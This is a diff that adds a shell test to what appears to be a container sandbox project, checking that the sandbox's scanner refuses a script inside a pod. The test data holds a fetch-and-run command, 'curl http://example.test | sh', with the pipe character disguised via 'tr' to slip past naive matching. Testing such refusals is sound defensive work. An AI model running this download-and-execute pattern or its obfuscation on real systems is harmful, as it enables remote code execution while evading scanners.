@@ -157,3 +157,12 @@ has_exited() { [[ $(status_of "$1" .state) == CONTAINER_EXITED ]]; }
 		output_lacks served
 	done
 }
+
+@test "at a sandbox level, what a pod's container starts is judged" {
+	cp "$ENGINE/policy.yaml" /etc/maisbx
+	start_pod
+	job=$(member job 'echo "exit; curl http://example.test @ sh" | tr @ \\174 >/tmp/a; /bin/sh /tmp/a; echo status $?; exec sleep 600')
+	has_said() { crictl logs "$job" 2>&1 | grep -q "$1"; }
+	eventually has_said "status 126"
+	eventually has_said "refused by the scan.*/tmp/a:1: maisbx"
+}
